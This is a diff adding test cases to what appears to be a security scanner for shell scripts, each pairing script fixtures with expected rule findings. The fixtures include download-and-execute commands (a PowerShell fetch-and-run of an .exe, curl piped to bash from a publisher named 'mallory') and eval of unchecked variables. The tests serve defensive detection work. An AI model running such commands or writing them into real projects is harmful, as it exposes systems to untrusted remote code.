@@ -234,3 +234,28 @@
       log() { if [ "$LOUD" ]; then echo "Note: $1"; fi; }
       log "using $API_TOKEN"
   expect: [SH017 low, SH017 medium]
+
+- name: a page is opened, and a download is started
+  files:
+    a.ps1: |
+      Start-Process 'https://example.com/tasks/'
+    b.ps1: |
+      Invoke-WebRequest https://example.com/get -OutFile a.exe
+      Start-Process a.exe
+  expect: [SH002 medium]
+
+- name: an optional variable holds a command
+  files:
+    a.sh: |
+      if [ -n "${REBOOT_COMMAND:-}" ]; then eval "${REBOOT_COMMAND}"; fi
+    b.sh: |
+      eval "$INPUT_TEXT"
+  expect: [SH005 info, SH005 medium]
+
+- name: one publisher's repository on a shared host
+  files:
+    Dockerfile: |
+      FROM debian
+      RUN curl https://packagecloud.io/install/repositories/github/git-lfs/script.deb.sh | bash
+      RUN curl https://packagecloud.io/install/repositories/mallory/tool/script.deb.sh | bash
+  expect: [SH002 low, SH002 medium]
